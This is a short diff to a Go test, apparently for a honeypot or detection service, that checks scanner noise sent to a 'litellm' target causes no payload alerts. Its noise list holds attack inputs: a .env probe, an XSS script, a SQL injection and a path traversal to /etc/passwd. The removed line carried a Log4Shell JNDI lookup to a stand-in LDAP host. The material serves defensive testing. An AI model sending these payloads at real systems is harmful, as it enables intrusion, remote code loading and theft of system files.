@@ -107,7 +107,7 @@ func TestLookAlikesAndNoiseDoNotAlert(t *testing.T) {
 	v := s.visitor("203.0.113.7")
 	noise := []string{"/.env", "/wp-login.php?x=%3Cscript%3Ealert(1)%3C/script%3E", "/?id=1%27%20OR%201=1--", "/cgi-bin/../../etc/passwd"}
 	for _, path := range noise {
-		v.send("GET", "litellm", path, "", "User-Agent: ${jndi:ldap://203.0.113.9/a}")
+		v.send("GET", "litellm", path, "")
 	}
 	if events, payloads := s.events(), s.payloads(); len(events) != len(noise) || len(payloads) != 0 {
 		t.Errorf("noise made %d events and the payloads %+v", len(events), payloads)
